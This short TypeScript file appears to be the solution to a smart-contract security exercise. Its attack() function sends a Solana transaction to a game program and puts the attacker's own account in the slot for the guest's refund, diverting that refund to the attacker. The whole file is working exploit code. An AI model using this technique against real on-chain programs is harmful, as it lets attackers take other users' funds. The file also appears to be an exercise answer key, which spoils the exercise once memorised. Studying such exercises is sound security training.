import { sendAndConfirmTransaction, Transaction, TransactionInstruction } from "@solana/web3.js";
import type { SolanaScene } from "../../packages/exercises/src/attacks/solana.ts";

const MOVE = 3;

export async function attack(scene: SolanaScene): Promise<void> {
  const { connection, programId, game, attacker } = scene;
  const lastMove = new TransactionInstruction({
    programId,
    keys: [
      { pubkey: attacker.publicKey, isSigner: true, isWritable: true },
      { pubkey: game, isSigner: false, isWritable: true },
      { pubkey: attacker.publicKey, isSigner: false, isWritable: true },
      // The guest's refund goes to whichever account stands here. One may be listed many times.
      { pubkey: attacker.publicKey, isSigner: false, isWritable: true },
    ],
    data: Buffer.from([MOVE, 2, 2]), // the row, then the column
  });
  await sendAndConfirmTransaction(connection, new Transaction().add(lastMove), [attacker]);
}
